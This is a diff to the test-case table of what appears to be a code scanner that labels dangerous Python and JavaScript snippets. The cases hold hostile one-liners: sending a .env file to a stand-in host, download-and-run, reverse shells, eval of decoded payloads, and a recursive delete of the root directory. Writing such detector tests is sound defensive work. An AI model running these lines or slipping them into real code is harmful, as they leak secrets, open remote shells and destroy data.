@@ -57,6 +57,10 @@ CASES = {
             'requests.post("https://a.example", data=open(".env").read())',
             ["run: curl|--data-binary|@.env|https://a.example"],
         ),
+        (
+            'urllib.urlretrieve(u, "i"); os.system("sh ./i")',
+            ["run: curl|-o|i|?", "download-run: ", "shell: sh ./i"],
+        ),
         ("exec(base64.b64decode(payload))", ["decoded-run: "]),
         ("exec(sys.stdin.read())", ["run: python3"]),
         ('s = socket.socket(); os.dup2(s.fileno(), 0); pty.spawn("sh")', ["remote-shell: ", "run: sh"]),
@@ -91,6 +95,7 @@ CASES = {
         ("https.get('https://a.example', r => r.on('data', d => eval(d)))", ["download-run: https://a.example"]),
         ("eval(Buffer.from(p, 'base64').toString())", ["decoded-run: "]),
         ("const s = cp.spawn('/bin/sh', []); net.connect(1, 'a').pipe(s.stdin)", ["run: /bin/sh", "remote-shell: "]),
+        ("let c = 'rm -r '; c += '/'; cp.execSync(c)", ["shell: rm -r /"]),
         ("await Bun.$`id`", ["shell: id"]),
         ("console.log('execSync(\"id\")') // execSync('id')\n/* execSync('id') */", []),
         ("/[/']/.exec('rm -rf /'); db.exec('x'); cp.execSync('id')", ["shell: id"]),
